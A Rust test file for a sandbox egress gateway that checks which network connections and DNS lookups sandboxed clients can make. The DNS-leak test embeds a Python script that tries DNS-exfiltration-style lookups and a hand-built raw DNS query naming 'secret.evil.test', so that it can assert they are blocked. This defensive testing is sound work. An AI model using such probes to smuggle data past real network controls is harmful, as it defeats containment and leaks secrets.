//! Clients that ignore proxy variables, in a pretend internet whose every address leads to one loopback server.

use std::io::{self, BufRead, BufReader, Write};
use std::net::{IpAddr, SocketAddr, TcpListener};
use std::sync::{Arc, Mutex};

use stockade_egress::{Egress, HostRules, Outcome, Permit, Report};
use stockade_sandbox::{Backend, Host, Sandbox};

use crate::backends::on;
use crate::skip::skip;

const CONFINING: &[Backend] = &[Backend::Native, Backend::Bwrap, Backend::Landlock];
const PUBLIC: &str = "93.184.216.34";
const PRELUDE: &str = r#"
import errno, select, signal, socket, struct, threading
signal.alarm(60)
def talk(s):
    with s, s.makefile() as lines:
        greeting = lines.readline().strip()
        s.sendall(b"ping\n")
        return greeting + " " + lines.readline().strip()
def reach(host, port):
    try:
        return talk(socket.create_connection((host, port)))
    except OSError as error:
        return "no name" if isinstance(error, socket.gaierror) else errno.errorcode[error.errno]
"#;
const WORKED: &str = "SSH-2.0-decoy ping";

/// It speaks first, and then repeats a line.
fn server() -> SocketAddr {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    let address = listener.local_addr().unwrap();
    std::thread::spawn(move || {
        for mut stream in listener.incoming().flatten() {
            std::thread::spawn(move || -> io::Result<()> {
                stream.write_all(b"SSH-2.0-decoy\r\n")?;
                let mut line = String::new();
                BufReader::new(&stream).read_line(&mut line)?;
                stream.write_all(line.as_bytes())
            });
        }
    });
    address
}

struct Seen {
    backend: Backend,
    output: String,
    lookups: Vec<String>,
    dials: Vec<String>,
    report: Report,
}

impl Seen {
    fn fixes(&self) -> Vec<&str> {
        Vec::from_iter(self.report.denials().filter_map(|it| it.fix.as_deref()))
    }
}

fn rules(text: &str) -> HostRules {
    text.split_whitespace()
        .map(|it| it.parse().unwrap())
        .collect()
}

fn observe(sandbox: &Sandbox, egress: Egress, command: &[&str]) -> Seen {
    let (origin, [lookups, dials]) = (server(), [(); 2].map(|()| Arc::new(Mutex::new(Vec::new()))));
    let (looked_up, dialled) = (lookups.clone(), dials.clone());
    let egress = egress
        .resolver(move |name| {
            let address = if name.starts_with("inner.") {
                "10.9.8.7"
            } else {
                PUBLIC
            };
            looked_up.lock().unwrap().push(name);
            async move { Ok(vec![address.parse::<IpAddr>().unwrap()]) }
        })
        .dialer(move |address| {
            dialled.lock().unwrap().push(address.to_string());
            tokio::net::TcpStream::connect(origin)
        });
    let listen = |port| (port, sandbox.listen(port).unwrap());
    let listeners = Vec::from_iter(egress.ports().into_iter().map(listen));
    let mut running = egress.start_at(listeners).unwrap();
    let settings = std::fs::read("/etc/resolv.conf").ok();
    let settings = settings.filter(|_| sandbox.report().backend == Backend::Landlock);
    let gateway = running.take_gateway().unwrap();
    sandbox
        .set_gateway(gateway.resolver_settings(&settings.unwrap_or_default()))
        .unwrap();
    let output = sandbox
        .command(command[0])
        .args(&command[1..])
        .output()
        .unwrap();
    let [lookups, dials] = [lookups, dials].map(|it| it.lock().unwrap().clone());
    Seen {
        backend: sandbox.report().backend,
        output: String::from_utf8([output.stdout, output.stderr].concat()).unwrap(),
        lookups,
        dials,
        report: running.finish(),
    }
}

fn run(egress: impl Fn() -> Egress, command: &[&str], check: impl Fn(Seen)) {
    if Host::current().unwrap().find_program(command[0]).is_none() {
        return skip(format_args!("this host lacks {}", command[0]));
    }
    on(
        CONFINING,
        |policy| policy.gateway = true,
        |policy, sandbox| {
            println!("on {}", policy.backend);
            check(observe(&sandbox, egress(), command));
        },
    );
}

fn python(allowed: &str, script: &str, check: impl Fn(Seen)) {
    let script = format!("{PRELUDE}{script}");
    run(
        || Egress::new(rules(allowed)),
        &["python3", "-c", &script],
        check,
    );
}

#[test]
fn any_client_reaches_an_allowed_host_by_name_or_by_address() {
    let script = r#"
print(reach("db.corp.test", 5432))
print(reach("A.b.Wild.test", 22))
print(reach("203.0.113.7", 9))
print(reach("2001:db8::7", 9))
both = socket.socket(socket.AF_INET6)
both.connect(("::ffff:" + socket.gethostbyname("db.corp.test"), 5432))
print(talk(both))
polled, events = socket.socket(), select.epoll()
polled.setblocking(False)
polled.setsockopt(socket.IPPROTO_TCP, socket.TCP_NODELAY, 1)
events.register(polled, select.EPOLLIN)
assert polled.connect_ex(("203.0.113.7", 9)) in (0, errno.EINPROGRESS)
assert events.poll() and polled.connect_ex(("203.0.113.7", 9)) == errno.EISCONN
assert polled.getsockopt(socket.IPPROTO_TCP, socket.TCP_NODELAY)
polled.setblocking(True)
other = threading.Thread(target=lambda: print(talk(polled), reach("db.corp.test", 5432), sep="\n"))
other.start()
"#;
    let allowed = "db.corp.test:5432 *.wild.test:22 203.0.113.7:9 [2001:db8::7]:9";
    python(allowed, script, |seen| {
        assert_eq!(seen.output, format!("{WORKED}\n").repeat(7));
        assert_eq!(seen.lookups[..2], ["db.corp.test", "a.b.wild.test"]);
        assert_eq!(
            seen.dials[..4].join(" "),
            format!("{PUBLIC}:5432 {PUBLIC}:22 203.0.113.7:9 [2001:db8::7]:9")
        );
        assert_eq!(
            seen.report.decisions[0].to_string(),
            "allowed db.corp.test:5432: rule db.corp.test:5432"
        );
    });
}

#[test]
fn any_client_such_as_ssh_needs_no_setting() {
    let command = "ssh -v -F none -o BatchMode=yes -p 2222 git@git.corp.test true";
    let egress = || Egress::new(rules("git.corp.test:2222"));
    let name = std::process::Command::new("id")
        .arg("-un")
        .output()
        .unwrap();
    run(egress, &Vec::from_iter(command.split(' ')), |seen| {
        // Without mounts the accounts are the host's, and ssh refuses a user who has none, as it does outside.
        let wanted = match seen.backend == Backend::Landlock && !name.status.success() {
            true => "No user exists",
            false => "remote software version decoy",
        };
        assert!(seen.output.contains(wanted), "{}", seen.output);
    });
}

#[test]
fn no_dns_leak_a_name_that_no_rule_allows_is_never_looked_up_and_its_fix_has_the_port() {
    let script = r#"
print(reach("secret-1.evil.test", 22), reach("db.corp.test", 22), reach("203.0.113.7", 9), reach("nothing.invalid", 80))
socket.gethostbyname("secret-2.evil.test")
socket.gethostbyname("db.corp.test")
server = [line.split()[1] for line in open("/etc/resolv.conf") if line.startswith("nameserver")] + ["127.0.0.1"]
family = socket.AF_INET6 if ":" in server[0] else socket.AF_INET
for kind, receive in [(16, lambda s: s.recvfrom(512)), (1, lambda s: s.recvmsg(512)[::3])]:
    with socket.socket(family, socket.SOCK_DGRAM) as s:
        s.settimeout(60)
        s.sendto(b"id\1\0\0\1\0\0\0\0\0\0\6secret\4evil\4test\0" + struct.pack(">HH", kind, 1), (server[0], 53))
        answer, source = receive(s)
        print(answer[:2], answer[7], source[:2] == (server[0], 53))
"#;
    python("db.corp.test:5432", script, |seen| {
        assert_eq!(
            seen.output,
            "ENETUNREACH ENETUNREACH ENETUNREACH no name\nb'id' 0 True\nb'id' 1 True\n"
        );
        assert!(seen.lookups.is_empty() && seen.dials.is_empty());
        let fix = |rule| format!("setting `allow-host = {rule}`");
        assert_eq!(
            seen.fixes(),
            ["secret-1.evil.test:22", "db.corp.test:22", "203.0.113.7:9"].map(fix)
        );
    });
}

#[test]
fn any_client_meets_the_address_checks_the_denials_and_the_questions() {
    let egress = || {
        Egress::new(rules("*.corp.test:5432").deny(["bad.corp.test".parse().unwrap()])).on_question(
            |question| match &*question.target.to_string() {
                "asked.test:22" => Permit::Once,
                _ => Permit::Never,
            },
        )
    };
    let script = format!(
        r#"{PRELUDE}print(reach("inner.corp.test", 5432), reach("bad.corp.test", 5432), reach("refused.test", 22), reach("asked.test", 22))"#
    );
    run(egress, &["python3", "-c", &script], |seen| {
        assert_eq!(
            seen.output,
            format!("ECONNRESET ENETUNREACH ECONNRESET {WORKED}\n")
        );
        assert_eq!(seen.lookups, ["inner.corp.test", "asked.test"]);
        assert_eq!(seen.dials, [format!("{PUBLIC}:22")]);
        let outcomes = Vec::from_iter(seen.report.denials().map(|it| it.outcome));
        assert_eq!(
            outcomes,
            [Outcome::NotPublic, Outcome::Denied, Outcome::NotListed]
        );
    });
}

#[test]
fn any_client_leaves_every_port_to_the_sandboxs_own_servers() {
    let script = r#"
print(reach("127.0.0.1", 8080), reach("127.0.0.1", 8081))
own = socket.create_server(("0.0.0.0", 8080))
def serve():
    client = own.accept()[0]
    client.sendall(b"own\n")
    client.sendall(client.recv(9))
threading.Thread(target=serve).start()
print(reach("ci.corp.test", 8080), reach("127.0.0.1", 8080))
"#;
    python("ci.corp.test:8080 localhost:8080", script, |seen| {
        assert_eq!(
            seen.output,
            format!("{WORKED} ECONNREFUSED\n{WORKED} own ping\n")
        );
        assert_eq!(
            seen.dials,
            ["127.0.0.1:8080".into(), format!("{PUBLIC}:8080")]
        );
        assert!(seen.fixes().is_empty());
    });
}

#[test]
fn a_stranger_at_the_gate_gets_no_connection_that_was_admitted() {
    let script = r#"
first = socket.create_connection(("db.corp.test", 5432))
# Without namespaces, the peer's name is the host's, so this is one more ordinary connection.
stranger = socket.create_connection(first.getpeername())
print(reach("db.corp.test", 5432), talk(first))
"#;
    python("db.corp.test:5432", script, |seen| {
        assert_eq!(seen.output, format!("{WORKED} {WORKED}\n"));
    });
}

#[test]
fn a_gateway_is_refused_unless_the_policy_announced_it() {
    on(
        CONFINING,
        |_| {},
        |_, sandbox| {
            let mut egress = Egress::new(rules("a.test"));
            let listeners = egress.bind_on_host().unwrap();
            let gateway = egress.start(listeners).unwrap().take_gateway().unwrap();
            let refusal = sandbox.set_gateway(gateway).unwrap_err();
            assert!(refusal.to_string().contains("`gateway`"), "{refusal}");
        },
    );
}
